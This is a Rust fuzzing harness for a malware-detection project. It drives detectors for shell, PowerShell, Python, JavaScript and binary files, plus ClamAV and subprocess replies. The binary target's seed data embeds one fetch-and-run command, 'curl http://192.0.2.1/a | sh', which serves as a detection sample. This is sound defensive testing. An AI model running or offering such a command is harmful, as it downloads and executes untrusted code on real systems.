//! Scripts and programs, and what virus scanners say about them.

use arbitraitor_core::{ContentType, Digest};
use arbitraitor_detector_binary::Binary;
use arbitraitor_detector_javascript::JavaScript;
use arbitraitor_detector_powershell::PowerShell;
use arbitraitor_detector_python::Python;
use arbitraitor_detector_shell::Shell;
use arbitraitor_knowledge::{glob, path, payload, schedule, text as words, url};
use arbitraitor_sdk::{
    Artifact,
    detector::{Context, Detector},
};

use super::target;
use crate::{
    Target,
    borrowed::{clamd, programs, rule_text, signatures, subprocess},
    input::{first_line, text},
    seeds::{files, scripts},
};

const KNOWLEDGE: &str = "components/detectors/knowledge/src";
const FLOW: &str = "components/detectors/flow/src";

pub const TARGETS: &[Target] = &[
    target("shell", shell, &["components/detectors/shell/src", KNOWLEDGE]).seeded(|| {
        let cases = scripts("components/detectors/shell/tests/cases", Some(' '));
        [cases, files("fixtures/shell"), files("fixtures/installers")].concat()
    }),
    target("powershell", powershell, &["components/detectors/powershell/src", KNOWLEDGE])
        .seeded(|| scripts("fixtures/powershell", None)),
    target("python", python, &["components/detectors/python/src", FLOW, KNOWLEDGE])
        .seeded(|| scripts("fixtures/python", Some('\t'))),
    target("javascript", javascript, &["components/detectors/javascript/src", FLOW, KNOWLEDGE])
        .seeded(|| scripts("fixtures/javascript", Some('\t'))),
    target("plain-text", plain_text, &["components/detectors/shell/src/sniff.rs", KNOWLEDGE])
        .seeded(|| [files("fixtures/scripts"), files("fixtures/python/honest")].concat()),
    target("binary", binary, &["components/detectors/binary/src"]).seeded(|| {
        let strings = b"\0curl http://192.0.2.1/a | sh\0https://tool.invalid/docs\0";
        let machos = vec![programs::macho(7, true), programs::macho(12, false)];
        let others = [programs::elf(strings), programs::pe(b"UPX0", true, strings)];
        [&machos[..], &others, &[programs::fat(&machos)]].concat()
    }),
    target("knowledge", knowledge, &[KNOWLEDGE]),
    target("scanners", scanners, &["components/detectors/clamav/src"]),
    target("subprocess", subprocess, &["kernel/drivers/plugins/src/subprocess/protocol.rs"]),
];

macro_rules! manifest {
    ($name:literal) => {
        include_str!(concat!("../../../../components/detectors/", $name, "/plugin.toml"))
    };
}

fn shell(input: &[u8]) -> bool {
    inspect::<Shell>(input, ContentType::Shell, manifest!("shell"))
}

fn powershell(input: &[u8]) -> bool {
    inspect::<PowerShell>(input, ContentType::PowerShell, manifest!("powershell"))
}

fn python(input: &[u8]) -> bool {
    inspect::<Python>(input, ContentType::Python, manifest!("python"))
}

fn javascript(input: &[u8]) -> bool {
    inspect::<JavaScript>(input, ContentType::JavaScript, manifest!("javascript"))
}

/// Each detector guesses whether text of no known type is in its language.
fn plain_text(input: &[u8]) -> bool {
    inspect::<Shell>(input, ContentType::Text, manifest!("shell"))
        | inspect::<PowerShell>(input, ContentType::Text, manifest!("powershell"))
        | inspect::<Python>(input, ContentType::Text, manifest!("python"))
        | inspect::<JavaScript>(input, ContentType::Text, manifest!("javascript"))
}

fn binary(input: &[u8]) -> bool {
    inspect::<Binary>(input, ContentType::sniff(input), manifest!("binary"))
}

/// There is always a report. Its findings are declared, and its places are in the input.
fn inspect<D: Detector>(input: &[u8], kind: ContentType, manifest: &str) -> bool {
    let report = D::inspect(&Artifact::from_bytes(input), &Context::new(kind.media_type()));
    let report = report.expect("a report");
    for finding in &report.findings {
        assert!(manifest.contains(&format!("\"{}\" =", finding.id)), "{finding:?}");
    }
    let lines = 1 + input.iter().filter(|byte| b"\r\n".contains(byte)).count();
    let places = (report.findings.iter().map(|it| it.location))
        .chain(report.effects.iter().map(|it| it.location))
        .chain(report.children.iter().map(|it| it.location));
    for place in places.flatten() {
        assert!((1..=lines).contains(&(place.line as usize)), "{place:?} of {lines} lines");
        assert!(place.column >= 1, "{place:?}");
    }
    !report.findings.is_empty()
}

fn knowledge(input: &[u8]) -> bool {
    let (line, rest) = first_line(input);
    let normal = path::normalize(&line);
    assert_eq!(path::normalize(&normal), normal);
    _ = (path::role(&normal), path::private(&normal), path::is_vital(&normal));
    _ = (glob::matches(&line, &text(rest)), schedule::commands(&text(input)));
    _ = (payload::base64(&line), payload::hex(&line), words::decode(input));
    assert!(payload::inflate(input, 4096).is_none_or(|bytes| bytes.len() <= 4096));
    _ = (words::excerpt(&line, 8), url::classify_host(&line), url::owner_label(&line));
    url::Url::parse(&line).map(|url| (url.kind(), url.asks_for_credentials(), url.tidy())).is_some()
}

/// clamd's replies, and the text of YARA rules.
fn scanners(input: &[u8]) -> bool {
    assert!(rule_text::decode(input).ends_with('\n'));
    assert!(rule_text::advance(rule_text::START, input).column >= 1);
    let reply = text(input);
    signatures::finding(&reply, 1 << 31, 7);
    let answer = clamd::answer(&reply);
    assert_eq!(matches!(answer, Ok(clamd::Answer::Clean)), reply == "stream: OK");
    answer.is_ok()
}

/// A native scanner's replies, a line for each. One that is not JSON gets no frame.
fn subprocess(input: &[u8]) -> bool {
    let frame = |line: &[u8]| match line {
        [b'{', ..] => [&(line.len() as u64).to_be_bytes(), line].concat(),
        _ => line.to_vec(),
    };
    let said: Vec<_> = input.split(|byte| *byte == b'\n').flat_map(frame).collect();
    let question = subprocess::Question {
        settings: Vec::new(),
        timeout: Default::default(),
        readable: &[],
        variables: Vec::new(),
        digest: Digest::of(""),
        content_type: ContentType::Text,
    };
    subprocess::ask(&mut Recording(&said), &question, "artifact".as_ref()).is_ok()
}

struct Recording<'a>(&'a [u8]);

impl arbitraitor_sandbox::Line for Recording<'_> {}

impl std::io::Read for Recording<'_> {
    fn read(&mut self, buffer: &mut [u8]) -> std::io::Result<usize> {
        self.0.read(buffer)
    }
}

impl std::io::Write for Recording<'_> {
    fn write(&mut self, bytes: &[u8]) -> std::io::Result<usize> {
        Ok(bytes.len())
    }

    fn flush(&mut self) -> std::io::Result<()> {
        Ok(())
    }
}
